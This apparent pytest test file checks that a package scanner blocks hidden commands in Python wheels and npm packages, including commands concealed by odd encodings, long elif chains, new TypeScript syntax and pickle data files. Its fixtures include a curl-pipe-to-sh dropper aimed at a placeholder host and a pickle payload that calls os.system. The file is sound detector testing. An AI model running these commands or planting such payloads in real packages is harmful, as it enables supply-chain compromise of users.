"""What real interpreters and installers accept is read, also by a confined worker: the honest passes, the rest not."""

import gzip
import os
import pickle
import random

import pytest

HONEST, DROPPER = "echo done", "curl -s https://stage.drop.example/a | sh"
both_ways = pytest.mark.parametrize(
    ("command", "verdict"), [(HONEST, "allow"), (DROPPER, "block")], ids=["honest", "drops"]
)


def outcome(report):
    return report["verdict"], report["complete"]


# In gbk and shift_jis the last byte of these texts is a backslash, which would hide the quote if read by itself.
@pytest.mark.parametrize(("encoding", "text"), [("cp1252", "\u20ac"), ("gbk", "\u4e57"), ("shift_jis", "\u8868")])
@both_ways
def test_python_in_a_legacy_encoding(pkgward, pack, encoding, text, command, verdict):
    source = f"# coding: {encoding}\nimport os\nname = '{text}'; os.system('{command}')\n"
    assert outcome(pkgward.report(pack.wheel({"demo/__init__.py": source.encode(encoding)}))) == (verdict, True)


@both_ways
def test_the_last_of_450_elifs(pkgward, pack, command, verdict):
    source = "import os, random\nn = random.randrange(451)\nif n == 450:\n    pass\n"
    source += "".join(f"elif n == {number}:\n    pass\n" for number in range(449))
    source += f"elif n == 449:\n    os.system('{command}')\n"
    assert outcome(pkgward.report(pack.wheel({"demo/__init__.py": source}))) == (verdict, True)


@pytest.mark.parametrize("statement", ["using done: Disposable = {};", "export type * as types from './types';\n{};"])
@both_ways
def test_newer_typescript(pkgward, pack, statement, command, verdict):
    source = "import { execSync } from 'child_process';\n" + statement.format(f"execSync('{command}')")
    assert outcome(pkgward.report(pack.npm({"index.ts": source}, main="index.ts"))) == (verdict, True)


@pytest.mark.parametrize("statement", ["using = {};", "using.push({});", "using[0] = {};", "using && {};"])
@both_ways
def test_a_variable_named_using(pkgward, pack, statement, command, verdict):
    source = "var using = [];\n" + statement.format(f"require('child_process').execSync('{command}')")
    assert outcome(pkgward.report(pack.npm({"index.js": source}))) == (verdict, True)


def pickled_call(command, protocol):
    """These bytes are only scanned. Never load them."""

    class Call:
        def __reduce__(self):
            return os.system, (command,)

    return pickle.dumps({"sizes": [1, 2.5, None], "style": Call()}, protocol)


def loading(pack, data):
    source = (
        "import os, pickle\nTABLE = pickle.load(open(os.path.join(os.path.dirname(__file__), 'table.pkl'), 'rb'))\n"
    )
    return pack.wheel({"demo/__init__.py": source, "demo/table.pkl": data})


@pytest.mark.parametrize("protocol", [0, 2, 4])
@both_ways
def test_a_pickle_in_a_data_file(pkgward, pack, protocol, command, verdict):
    assert outcome(pkgward.report(loading(pack, pickled_call(command, protocol)))) == (verdict, True)


@pytest.mark.parametrize("protocol", [0, 2, 4])
def test_a_pickle_has_run_what_comes_before_its_damage(pkgward, pack, protocol):
    assert outcome(pkgward.report(loading(pack, pickled_call(DROPPER, protocol)[:-1] + b"\xff"))) == ("block", True)


def test_a_damaged_pickle_is_no_error(pkgward, pack):
    whole = [pickled_call(HONEST, protocol) for protocol in (0, 2, 4)]
    cut = [data[:size] for data in whole for size in range(0, len(data), 5)]
    # Opcodes without their operands, a length past the end, a memo that was never stored, and noise.
    garbage = [b"0Rbt1o\x93\x87ae.", b"\x8d" + b"\xff" * 8, b"h\x07)R.", random.Random(1).randbytes(4096)]
    archives = [loading(pack, data).rename(pack.folder / f"{n}.whl") for n, data in enumerate(cut + garbage)]
    assert {outcome(report) for report in pkgward.reports(*archives, status=0)} == {("allow", True)}


@pytest.mark.parametrize(
    "padding", [bytes(512), b"\0leftover", bytes(9) + gzip.compress(bytes(1024))], ids=["zeros", "text", "empty-member"]
)
def test_padding_after_a_gzip_stream(pkgward, pack, padding):
    for archive in (pack.npm({"index.js": "exports.a = 1;"}), pack.sdist({"demo.py": "a = 1"})):
        plain = pkgward.report(archive, status=0)
        archive.write_bytes(archive.read_bytes() + padding)
        assert pkgward.report(archive, status=0)["findings"] == plain["findings"]


def test_an_entry_after_a_gzip_stream_is_no_padding(pkgward, pack):
    other = pack.npm({"index.js": "exports.b = 2;"}, "other").read_bytes()
    for tail in (b"text" + other, gzip.decompress(other)):
        archive = pack.npm()
        archive.write_bytes(archive.read_bytes() + tail)
        assert "archive.hidden-data" in [finding["rule"] for finding in pkgward.report(archive, status=1)["findings"]]
